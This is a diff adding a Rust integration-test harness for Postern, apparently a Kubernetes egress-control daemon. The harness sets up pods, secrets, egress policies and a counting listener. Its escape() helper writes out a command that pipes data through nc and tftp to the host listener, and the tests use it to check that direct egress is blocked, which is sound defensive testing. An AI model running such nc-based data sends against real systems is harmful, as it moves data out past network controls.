@@ -1,0 +1,246 @@
+//! Postern installed once, with an origin and a listener for escapes. Tests take turns with it.
+
+use std::{
+    process::Command,
+    sync::{
+        Arc, LazyLock, Mutex, MutexGuard, PoisonError,
+        atomic::{AtomicUsize, Ordering::SeqCst},
+    },
+    time::{Duration, Instant},
+};
+
+use postern_testkit::{Finished, KEY, Log, Origin, Running, World, finish};
+use serde_json::{Value, json};
+
+pub const DEPLOY: &str = concat!(env!("CARGO_MANIFEST_DIR"), "/../deploy");
+/// An emulated node on a busy machine.
+const PATIENCE: Duration = Duration::from_secs(230);
+
+pub struct Cluster {
+    pub world: World,
+    pub origin: Origin,
+    pub host: String,
+    /// Connections and datagrams that reached port 7000 of the host.
+    arrivals: Arc<AtomicUsize>,
+}
+
+pub fn cluster() -> MutexGuard<'static, Cluster> {
+    static CLUSTER: LazyLock<Mutex<Cluster>> = LazyLock::new(|| Mutex::new(Cluster::install()));
+    CLUSTER.lock().unwrap_or_else(PoisonError::into_inner)
+}
+
+pub fn try_sh(script: &str) -> Finished {
+    finish(Command::new("sh").args(["-ec", script]))
+}
+
+#[track_caller]
+pub fn sh(script: &str) -> String {
+    try_sh(script).ok()
+}
+
+/// `command` reads the object from its input.
+pub fn send(command: &str, object: &Value) -> Finished {
+    let mut kubectl = Running::start(Command::new("sh").args(["-c", command]));
+    kubectl.write(&object.to_string());
+    kubectl.finish()
+}
+
+#[track_caller]
+pub fn apply(object: &Value) {
+    send("kubectl apply -f -", object).ok();
+}
+
+#[track_caller]
+pub fn until(what: &str, mut holds: impl FnMut() -> bool) {
+    let began = Instant::now();
+    while !holds() {
+        assert!(began.elapsed() < PATIENCE, "it never happened: {what}");
+        std::thread::sleep(Duration::from_millis(300));
+    }
+}
+
+/// `object` is a namespace and what `kubectl get` takes.
+#[track_caller]
+pub fn until_field(object: &str, path: &str, words: &str) {
+    until(&format!("{object} {path} has {words}"), || {
+        try_sh(&format!("kubectl get -n {object} -o 'jsonpath={{{path}}}'")).stdout.contains(words)
+    });
+}
+
+pub fn namespace(name: &str, labels: Value) {
+    apply(&json!({"apiVersion": "v1", "kind": "Namespace", "metadata": {"name": name, "labels": labels}}));
+    until_field(&format!("{name} serviceaccount default"), ".metadata.name", "default");
+}
+
+/// It passes Pod Security's `restricted`, once admission has given it a seccomp profile.
+pub fn pod(namespace: &str, name: &str, policy: Option<&str>, script: &str) -> Value {
+    json!({
+        "apiVersion": "v1",
+        "kind": "Pod",
+        "metadata": {
+            "name": name,
+            "namespace": namespace,
+            "labels": policy.map(|policy| json!({"postern.dev/policy": policy})),
+            "annotations": {"parameters.postern.dev/area": "private"},
+        },
+        "spec": {"restartPolicy": "Never", "terminationGracePeriodSeconds": 0, "containers": [{
+            "name": "agent",
+            "image": "workload:test",
+            "command": ["sh", "-c", script],
+            "securityContext": {"runAsUser": 1000, "runAsNonRoot": true, "allowPrivilegeEscalation": false, "capabilities": {"drop": ["ALL"]}},
+        }]},
+    })
+}
+
+pub fn policy(namespace: &str, name: &str, credential: &str) -> Value {
+    json!({"apiVersion": "postern.dev/v1", "kind": "EgressPolicy", "metadata": {"name": name, "namespace": namespace}, "spec": {
+        "parameters": {"area": {}},
+        "services": {"api": {"host": "api.test", "credential": credential, "allow": ["GET /${area}/**"]}},
+    }})
+}
+
+pub fn secret(name: &str, value: &str) -> Value {
+    json!({"apiVersion": "v1", "kind": "Secret", "metadata": {"name": name, "namespace": "postern"}, "stringData": {"token": value}})
+}
+
+/// A pod that the test has started, and that is deleted when this is dropped.
+pub struct Pod(pub String);
+
+impl Pod {
+    pub fn create(object: &Value) -> Self {
+        apply(object);
+        let [namespace, name] = ["namespace", "name"].map(|key| object["metadata"][key].as_str().unwrap());
+        Self(format!("{namespace} pod/{name}"))
+    }
+
+    #[track_caller]
+    pub fn ready(self) -> Self {
+        self.until(".status.conditions[?(@.type==\"Ready\")].status", "True");
+        self
+    }
+
+    #[track_caller]
+    pub fn until(&self, path: &str, words: &str) {
+        until_field(&self.0, path, words);
+    }
+
+    pub fn field(&self, path: &str) -> String {
+        sh(&format!("kubectl get -n {} -o 'jsonpath={{{path}}}'", self.0))
+    }
+
+    /// Its output, whatever its status. The script has no single quote.
+    pub fn exec(&self, script: &str) -> String {
+        sh(&format!("kubectl exec -n {} -c agent -- sh -c '{script}; true'", self.0))
+    }
+
+    #[track_caller]
+    pub fn until_event(&self, reason: &str, words: &str) {
+        let events = format!(
+            "{} events --field-selector reason={reason},involvedObject.uid={}",
+            self.0.split(' ').next().unwrap(),
+            self.field(".metadata.uid")
+        );
+        until_field(&events, ".items[*].message", words);
+    }
+
+    pub fn log_text(&self) -> String {
+        sh(&format!("node 'cat /var/lib/postern/runs/{}/audit.jsonl'", self.field(".metadata.uid"))) + "\n"
+    }
+
+    pub fn log(&self) -> Log {
+        Log(self.log_text().lines().filter_map(|line| serde_json::from_str(line).ok()).collect())
+    }
+}
+
+impl Drop for Pod {
+    fn drop(&mut self) {
+        if std::thread::panicking() {
+            eprintln!(
+                "{}",
+                try_sh(&format!(
+                    "kubectl describe -n {} | tail -20; kubectl logs -n postern ds/postern --tail 30",
+                    self.0
+                ))
+            );
+        }
+        try_sh(&format!("kubectl delete --wait=false -n {}", self.0));
+    }
+}
+
+impl Cluster {
+    fn install() -> Self {
+        let host = std::env::var("CLUSTER_HOST_IP").expect("run these through `cargo xtask cluster test`");
+        let (world, arrivals) =
+            (World::in_place(env!("CARGO_BIN_EXE_postern")), Arc::new(AtomicUsize::new(0)));
+        let (tcp, udp) = (
+            std::net::TcpListener::bind((&*host, 7000)).unwrap(),
+            std::net::UdpSocket::bind((&*host, 7000)).unwrap(),
+        );
+        let (by_tcp, by_udp) = (arrivals.clone(), arrivals.clone());
+        std::thread::spawn(move || tcp.incoming().for_each(|_| _ = by_tcp.fetch_add(1, SeqCst)));
+        std::thread::spawn(move || {
+            std::iter::from_fn(|| udp.recv(&mut [0; 64]).ok()).for_each(|_| _ = by_udp.fetch_add(1, SeqCst))
+        });
+        let cluster = Self { origin: world.origin(), world, host, arrivals };
+
+        cluster.helm("");
+        namespace(
+            "agents",
+            json!({"postern.dev/governed": "true", "pod-security.kubernetes.io/enforce": "restricted"}),
+        );
+        namespace("lax", json!({"postern.dev/governed": "true"}));
+        namespace("free", json!({}));
+        [secret("key", KEY), cluster.credential("key"), policy("agents", "usual", "key")]
+            .iter()
+            .for_each(apply);
+        cluster
+    }
+
+    /// Installs or upgrades, and waits until the daemon is ready and the webhooks answer.
+    pub fn helm(&self, flags: &str) {
+        let values = json!({
+            "image": "postern:test",
+            "config": {"allowAddresses": [self.host], "inboundRanges": {"pods": ["10.244.0.0/24"]}, "drain": "2s"},
+            "admission": {"replicas": 1, "timeoutSeconds": 30},
+            "monitoring": {"dashboard": true},
+        });
+        send(
+            &format!(
+                "helm upgrade --install postern {DEPLOY}/chart -n postern --create-namespace -f - {flags}"
+            ),
+            &values,
+        )
+        .ok();
+        if !flags.contains("replicas=0") {
+            sh("kubectl -n postern rollout status ds/postern --timeout 220s");
+            until("admission answers", || {
+                send("kubectl create --dry-run=server -f -", &self.credential("trial")).status == 0
+            });
+        }
+    }
+
+    /// For the Secret of the same name.
+    pub fn credential(&self, name: &str) -> Value {
+        json!({"apiVersion": "postern.dev/v1", "kind": "EgressCredential", "metadata": {"name": name, "namespace": "postern"}, "spec": {
+            "namespaces": ["agents"],
+            "hosts": ["api.test"],
+            "secret": {"kubernetes": {"name": name, "key": "token"}},
+            "inject": "bearer",
+            "placeholderEnv": "API_TOKEN",
+            "upstream": {"addresses": [self.host], "allowAddresses": [self.host], "ca": self.world.read("origin-ca.pem")},
+        }})
+    }
+
+    /// A command that tries to reach the listener directly.
+    pub fn escape(&self) -> String {
+        format!(
+            "echo leak | nc -w 2 {0} 7000; tftp -g -r leak {0} 7000 2>&- & sleep 0.2; kill $! 2>&-",
+            self.host
+        )
+    }
+
+    /// Since it was last asked.
+    pub fn arrivals(&self) -> usize {
+        self.arrivals.swap(0, SeqCst)
+    }
+}
